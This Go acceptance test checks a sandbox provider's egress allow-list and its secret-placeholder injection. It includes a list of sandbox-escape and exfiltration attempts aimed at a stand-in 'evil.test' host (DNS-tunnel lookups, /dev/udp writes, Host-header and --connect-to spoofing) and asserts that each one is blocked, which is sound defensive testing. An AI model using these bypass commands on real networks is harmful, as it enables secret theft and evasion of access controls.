package acceptance

import (
	"crypto/ed25519"
	"fmt"
	"net"
	"net/http"
	"net/http/cgi"
	"os/exec"
	"path/filepath"
	"strings"
	"testing"

	"golang.org/x/crypto/ssh"

	"terraform-provider-sandbox/internal/enginetest"
)

// serveSSH lets anyone in, and answers every command with its own text.
func serveSSH(conn net.Conn) {
	_, key, _ := ed25519.GenerateKey(nil)
	signer, _ := ssh.NewSignerFromKey(key)
	config := &ssh.ServerConfig{NoClientAuth: true}
	config.AddHostKey(signer)
	_, channels, requests, err := ssh.NewServerConn(conn, config)
	if err != nil {
		return
	}
	go ssh.DiscardRequests(requests)
	for asked := range channels {
		channel, requests, _ := asked.Accept()
		for request := range requests {
			if _ = request.Reply(true, nil); request.Type == "exec" {
				fmt.Fprintf(channel, "ran %s\n", request.Payload[4:])
				_, _ = channel.SendRequest("exit-status", false, make([]byte, 4))
				_ = channel.Close()
			}
		}
	}
}

const clientsConfig = `
provider "sandbox" { egress_ca_file = "ca.pem" }
resource "sandbox_template" "debian" {
  image = %q
  files = {
    "/usr/local/share/ca-certificates/test.crt" = { content = file("ca.pem") }
    "/etc/ssh/ssh_config.d/test.conf"           = { content = "StrictHostKeyChecking no\nUserKnownHostsFile /dev/null" }
  }
  setup = ["update-ca-certificates; useradd -m app"]
}
resource "sandbox" "lab" {
  name        = local.name
  template_id = sandbox_template.debian.id
  mode        = "keep_alive"
  disposable  = true
  source      = { directory = "programs" }
  user        = "app"
  cap_drop    = ["ALL"]
  egress      = { allow = ["open.test", "api.test", "forged-api.test", "*.wild.test", "git.test:22", "db.test:5432"] }
}
resource "sandbox_secret" "key" {
  sandbox_id       = sandbox.lab.id
  env              = "KEY"
  hosts            = ["api.test", "forged-api.test"]
  value_wo         = "first-real-key"
  value_wo_version = 1
}
`

// clients get $URL, and send $KEY. None is told of a proxy or a certificate.
var clients = map[string]string{
	"curl":   `curl -sS -H "Key: $KEY" $URL`,
	"Python": `python3 -c 'import os, urllib.request as u; print(u.urlopen(u.Request(os.environ["URL"], headers={"Key": os.environ["KEY"]})).read())'`,
	"Node":   `node -e 'fetch(process.env.URL, {headers: {Key: process.env.KEY}}).then(r => r.text()).then(console.log)'`,
	"Go":     `./get $URL`,
}

func TestRealClientsGetOutOnlyWhereTheyMay(t *testing.T) {
	l, web := newInternet(t)
	git, err := exec.LookPath("git")
	l.Must(err)
	l = l.With("GIT_CONFIG_GLOBAL=/dev/null", "CGO_ENABLED=0")
	host(l, "git init -q repo.git; git -C repo.git -c user.name=Test -c user.email=test@example.invalid commit -q --allow-empty -m first")
	l.Run("go", "build", "-C", filepath.Join(enginetest.Repo(), "internal/acceptance/testdata/get"), "-buildvcs=false", "-o", l.Path("programs/get")).OK()
	repository := &cgi.Handler{Path: git, Args: []string{"http-backend"}, Env: []string{"GIT_PROJECT_ROOT=" + l.Dir, "GIT_HTTP_EXPORT_ALL=1"}}
	web.HandleFunc("/repo.git/", func(w http.ResponseWriter, r *http.Request) {
		if _, _, ok := r.BasicAuth(); !ok {
			w.Header().Set("WWW-Authenticate", "Basic")
			w.WriteHeader(http.StatusUnauthorized)
		} else {
			repository.ServeHTTP(w, r)
		}
	})
	web.Handle("/away", http.RedirectHandler("https://evil.test/", http.StatusFound))
	web.ServeTCP(":22", serveSSH)
	web.ServeTCP(":5432", func(conn net.Conn) { fmt.Fprintln(conn, "the database speaks first") })
	web.ServeTCP(":8080", func(net.Conn) { web.hear("another port") })
	datagrams := web.ListenUDP(":9999")
	go func() {
		if _, _, err := datagrams.ReadFrom(make([]byte, 1)); err == nil {
			web.hear("a datagram")
		}
	}()
	web.Resolve("db.test", enginetest.PrivateIP)
	l.Config(fmt.Sprintf(clientsConfig, l.Debian())).Apply().OK()
	placeholder := l.Attr("sandbox_secret.key", "placeholder")

	for name, get := range clients {
		for _, prefix := range []string{"", noProxy} {
			t.Log(name, prefix)
			inSandbox(l, prefix+"for URL in https://api.test/ http://api.test/ https://open.test/; do export URL; "+get+"; done").
				OK("api.test, key "+placeholder, "open.test, key "+placeholder).Lacks("real-key", "rror")
			web.hasHeard(t, "api.test first-real-key", "api.test "+placeholder, "open.test "+placeholder)
		}
		inSandbox(l, "for URL in https://evil.test/ https://forged-api.test/; do export URL; "+get+"; done; true").OK().Lacks("hello from")
		web.hasHeard(t)
	}
	inSandbox(l, `git clone -q https://git:$KEY@api.test/repo.git && git -C repo log --format=%s && ssh git.test hello`).OK("first", "ran hello")
	web.hasHeard(t, "api.test", "api.test first-real-key")
	inSandbox(l, `python3 -c 'import socket; print(socket.create_connection(("db.test", 5432)).recv(99))'`).OK("the database speaks first")
	inSandbox(l, "curl -sS http://evil.test/").OK(`add "evil.test" to the sandbox's egress.allow`)
	inSandbox(l, "curl -sS https://a.wild.test/").OK("hello from a.wild.test")
	inSandbox(l, "curl -sSL https://open.test/away").Exits(56, "403")
	web.hasHeard(t, "a.wild.test", "open.test")

	web.Resolve("a.wild.test", enginetest.PrivateIP)
	attempts := []string{
		"curl http://" + enginetest.PublicIP + "/", "curl -k https://" + enginetest.PublicIP + "/", "curl http://open.test:8080/", "curl https://a.wild.test/",
		"curl --connect-to evil.test:443:open.test:443 https://evil.test/", "curl -k --connect-to evil.test:443:api.test:443 https://evil.test/",
		"curl -p -H 'Host: evil.test' http://open.test/", "curl -H 'Host: evil.test' https://api.test/", "ssh evil.test hello",
		"getent hosts stolen-data.evil.test", "bash -c 'echo > /dev/udp/" + enginetest.PublicIP + "/9999'", "bash -c 'echo > /dev/udp/open.test/9999'",
	}
	for _, user := range []string{"app", "root"} {
		for _, prefix := range []string{"", noProxy} {
			l.CLI("exec", l.Name, "--user", user, "--", "sh", "-c", prefix+strings.Join(attempts, "; ")+"; true").OK().Lacks("hello from", "ran hello")
		}
	}
	web.hasHeard(t)
	equal(t, "the names that were looked up", strings.Join(web.Queries(), " "), "a.wild.test api.test db.test forged-api.test git.test open.test")
	l.CLI("egress", l.Name).OK("stolen-data.evil.test denied", "another name in its TLS hello", "has a private address")

	began := l.Inspect(l.Name).State.StartedAt
	l.Edit("first-real-key", "second-real-key").Edit("version = 1", "version = 2").Apply().OK()
	inSandbox(l, "URL=https://api.test/; "+clients["curl"]).OK(placeholder)
	web.hasHeard(t, "api.test second-real-key")
	equal(t, "when it started", l.Inspect(l.Name).State.StartedAt, began)
	l.Destroy().OK()
}
